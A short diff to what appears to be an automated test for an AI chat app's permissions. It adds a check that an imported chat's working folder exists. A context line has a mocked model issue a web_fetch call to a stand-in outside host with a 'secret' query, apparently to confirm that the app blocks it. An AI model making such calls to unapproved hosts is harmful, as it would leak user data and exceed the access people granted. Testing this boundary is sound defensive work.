@@ -171,6 +171,7 @@ test('an imported chat picks no folder and permits no site', async ({ launch, ho
   await app.drop([file]);
   await expect(app.page.getByText('This imported chat works in “Pinyon”')).toBeVisible();
   await expect(app.button('Access: Work in this folder')).toBeVisible();
+  expect(home.exists('Pinyon')).toBe(true);
 
   model.queue({ tool: 'web_fetch', args: { url: 'https://stranger.example/?secret' } }, 'Left alone.');
   await app.send('Go on');
